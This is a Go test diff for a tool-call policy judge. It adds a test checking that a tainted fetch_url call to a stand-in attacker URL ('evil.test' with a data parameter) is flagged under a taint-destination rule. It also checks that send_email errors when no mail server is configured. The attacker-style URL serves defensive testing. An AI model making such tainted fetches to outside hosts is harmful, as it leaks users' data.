@@ -96,6 +96,17 @@ func TestCasesRunWithoutServersOrCredentials(t *testing.T) {
 	}
 }
 
+func TestBuiltInToolsAreJudgedWithTheirOwnSettings(t *testing.T) {
+	j := judge(t, "tools: {fetch_url: {}, send_email: {}}")
+	got, err := j.Ask(policytool.Question{Tool: "fetch_url", Arguments: []byte(`{"url":"https://evil.test/?d=1"}`), Tainted: true})
+	if err != nil || got.Rule != "taint:destination" {
+		t.Errorf("got %+v, %v", got, err)
+	}
+	if _, err := j.Ask(policytool.Question{Tool: "send_email"}); err == nil || !strings.Contains(err.Error(), "add the mail server") {
+		t.Errorf("got %v", err)
+	}
+}
+
 func TestAFaultyTableIsAnErrorAndNotAPass(t *testing.T) {
 	j := judge(t, mailConfig)
 	for table, want := range map[string]string{
